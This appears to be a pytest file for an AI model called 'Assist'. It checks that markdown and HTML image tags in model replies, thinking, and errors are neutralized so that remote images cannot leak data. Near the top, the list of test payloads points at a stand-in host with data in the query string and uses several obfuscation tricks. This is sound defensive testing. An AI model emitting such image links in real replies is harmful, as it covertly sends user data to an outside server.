"""Assist loads the pictures in a reply, so a remote one would carry data out."""

import random
import re

import pytest

from tests.common import ECHO, joined, speech
from tests.support.model_server import call, chunk, chunks, http_error, text, tool_calls

URL = "https://remote.invalid/p.png?q=data"
IMAGES = [
    f"![chart]({URL})",
    f'![](<{URL}> "title")',
    "![chart](//remote.invalid/p.png)",
    "![chart](&#104;ttps://remote.invalid/p.png)",
    f"![a [nested] text]({URL})",
    f"![two\nlines](\n{URL})",
    f"![chart][ref]\n\n[ref]: {URL}\n",
    f"[ref]: {URL}\n\n![ref]",
    f"[![chart]({URL})](/page)",
    f"!![chart]({URL})",
    f"\\\\![chart]({URL})",
    f"!![a]({URL})[b]({URL})",
    f"!<think>x</think>[chart]({URL})",
    f"![{'long ' * 400}]({URL})",
    f'<img src="{URL}">',
    f"<IMG\nalt='>' SRC={URL} />",
    f"<img/src={URL}>",
    f"<image src={URL}>",
    f"<im<img src={URL}>g src={URL}>",
]
# An opening that no odd number of backslashes escapes.
LIVE_IMAGE = re.compile(r"(?<!\\)(?:\\\\)*!\[|<(?:img|image)[\s/>]", re.IGNORECASE)


def cut(rng, whole):
    points = sorted(
        rng.sample(range(len(whole)), k=min(len(whole), rng.randrange(1, 30)))
    )
    return [
        whole[start:end]
        for start, end in zip([0, *points], [*points, None], strict=True)
    ]


async def shown(agent, pieces):
    agent.server.queue(text(*pieces))
    result, deltas = await agent.stream()
    assert joined(deltas).strip() == speech(result).strip()
    return joined(deltas)


@pytest.mark.parametrize("image", IMAGES, ids=lambda image: image[:24])
async def test_image_becomes_plain_text(make_agent, image):
    agent = await make_agent()
    reply = f"Before\n\n{image} after"

    whole = await shown(agent, [reply])

    assert not LIVE_IMAGE.search(whole)
    assert whole.startswith("Before")
    assert whole.endswith("after")
    assert await shown(agent, list(reply)) == whole


@pytest.mark.parametrize("field", ["reasoning_content", "reasoning", "content"])
async def test_image_in_thinking(make_agent, server, field):
    agent = await make_agent()
    thought = f"Hmm ![a]({URL}) <img src={URL}> so"
    pieces = f"<think>{thought}</think>" if field == "content" else thought
    server.queue(
        chunks(
            *(chunk(**{field: piece}) for piece in pieces), chunk("stop", content="Hi")
        )
    )

    _, deltas = await agent.stream()

    thinking = joined(deltas, "thinking_content")
    assert thinking.startswith("Hmm")
    assert not LIVE_IMAGE.search(thinking)


async def test_image_split_across_two_messages_of_a_turn(make_agent, server):
    """The Assist dialog shows a turn's messages in one bubble."""
    agent = await make_agent(ECHO)
    server.queue(
        tool_calls(call("echo", {"word": "a"}), content="Look!"), text(f"[a]({URL})")
    )
    _, deltas = await agent.stream()
    assert not LIVE_IMAGE.search(joined(deltas))


async def test_image_in_an_error_of_the_provider(make_agent, server):
    agent = await make_agent()
    server.queue(http_error(400, f"Could not parse: ![a]({URL})"))
    assert not LIVE_IMAGE.search(speech(await agent.say()))


@pytest.mark.parametrize(
    "reply",
    [
        "Done!",
        "Yes! [1] says so",
        f"See [this]({URL}).",
        "1 < 2 <i",
        "a <important> b <im",
    ],
)
async def test_other_text_is_untouched(make_agent, reply):
    assert await shown(await make_agent(), list(reply)) == reply


@pytest.mark.parametrize("seed", range(3))
async def test_any_reply_in_any_chunks(make_agent, seed):
    rng = random.Random(seed)
    agent = await make_agent()
    parts = [
        *IMAGES[:4],
        IMAGES[-5],
        *"![]()<>\\ \n",
        "<im",
        "g ",
        "<IMG",
        "word",
        f"({URL})",
    ]

    for _ in range(20):
        reply = "Start " + "".join(rng.choices(parts, k=12))
        whole = await shown(agent, [reply])
        assert not LIVE_IMAGE.search(whole), reply
        assert await shown(agent, cut(rng, reply)) == whole, reply
